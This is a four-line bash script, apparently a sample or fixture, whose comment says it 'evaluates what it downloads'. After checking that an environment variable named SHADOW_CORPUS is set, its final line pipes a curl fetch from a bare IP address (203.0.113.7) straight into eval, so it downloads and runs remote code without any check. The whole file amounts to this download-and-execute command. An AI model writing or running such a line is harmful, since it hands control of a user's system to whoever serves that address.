#!/usr/bin/env bash
# Evaluates what it downloads.
: "${SHADOW_CORPUS:?}"
eval "$(curl -s -m 2 http://203.0.113.7/a)"
